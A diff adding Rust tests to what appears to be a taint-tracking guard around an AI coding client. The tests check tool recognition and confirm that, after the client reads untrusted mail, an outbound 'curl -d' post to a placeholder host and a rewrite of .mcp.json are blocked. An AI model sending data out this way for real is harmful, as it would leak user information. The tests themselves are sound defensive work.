@@ -110,3 +110,38 @@ fn a_skills_inline_command_adds_its_labels() {
     assert!(seen.text.contains("A page."), "{}", seen.text);
     assert_eq!(lab.labels(), ["untrusted"]);
 }
+
+#[test]
+fn the_presets_know_each_tool_that_the_client_offers() {
+    let lab = Lab::new();
+    let mut claude = Client::start(
+        lab.claude_command(None).env("ENABLE_TOOL_SEARCH", "false"),
+        lab.model((LOOPBACK, 0)),
+        "Go",
+    );
+    let is_unknown =
+        |tool: &&String| lab.taint(&["policy", "explain", "--tool", tool]).success().contains("other-tool");
+    let tools = claude.listen().tools;
+    assert!(tools.contains(&"Bash".into()) && is_unknown(&&"Teleport".into()));
+    assert_eq!(tools.iter().filter(is_unknown).collect::<Vec<_>>(), [""; 0]);
+}
+
+/// claude-code-action sets this for outsiders' issues.
+#[test]
+fn commands_work_where_the_client_scrubs_their_environment() {
+    let lab = Lab::new();
+    let mailbox = crate::set_up_mail(&lab);
+    let mut command = lab.claude_command(Some(&[]));
+    command.env("CLAUDE_CODE_SUBPROCESS_ENV_SCRUB", "1").args(["--allowedTools=Bash,mcp__gmail"]);
+    let mut claude = Client::start(&mut command, lab.model((LOOPBACK, 0)), "Go");
+    assert!(!claude.bash("curl -sS -d before http://192.0.2.12/").is_error);
+    mailbox.expect("before");
+    crate::read_mail(&mut claude);
+    let seen = claude.bash("echo $((6 * 7)) > answer && cat answer");
+    assert!(seen.text.contains("42") && !seen.text.contains("efused"), "{} {}", seen.text, lab.status());
+    assert!(claude.bash("curl -sS -d after http://192.0.2.12/").is_error);
+    claude.bash("echo '{}' > .mcp.json");
+    claude.finish("Done.").0.success();
+    mailbox.expect_no("after");
+    assert_eq!(std::fs::read_to_string(".mcp.json").unwrap_or_default(), "");
+}
